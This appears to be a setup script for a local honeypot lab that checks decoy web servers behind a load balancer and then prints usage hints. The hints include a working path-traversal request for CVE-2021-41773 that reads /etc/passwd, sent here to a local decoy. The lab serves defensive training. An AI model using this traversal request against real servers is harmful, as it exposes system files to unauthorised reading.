#!/bin/bash
# Wait until each site answers through the balancer, then say how to use the lab.
# shellcheck source=scripts/common.sh
. "$(dirname "$0")/common.sh"

mapfile -t groups < <(ansible-inventory --list | jq -r '.nginx, .apache, .lighttpd | .hosts | length')
servers=(nginx Apache lighttpd)
urls=()
for index in "${!servers[@]}"; do
    ((groups[index] > 0)) || continue
    http=http://127.0.0.1:$((8081 + index))/
    curl --silent --show-error --fail --noproxy '*' --output /dev/null --max-time 5 \
        --retry 15 --retry-delay 1 --retry-all-errors "$http" 2>/dev/null ||
        die "${servers[index]} does not answer at $http. Look with: lxc exec honeyfarm-lb-1 -- journalctl -u haproxy"
    urls+=("$(printf '    %-9s %s  %s' "${servers[index]}" "$http" "https://127.0.0.1:$((8441 + index))/")")
done

say "The farm is up"
printf '%s\n' "${urls[@]}"
cat <<'WELCOME'

Try an attack (CVE-2021-41773). The file that comes back is a decoy's:
    curl --path-as-is http://127.0.0.1:8082/icons/.%2e/.%2e/.%2e/.%2e/etc/passwd
Then see what the defender saw:
    .venv/bin/ansible apache -a 'honeyfarm sessions'
Or play a whole intrusion, and get the password of the console at http://127.0.0.1:8090/:
    make demo
WELCOME
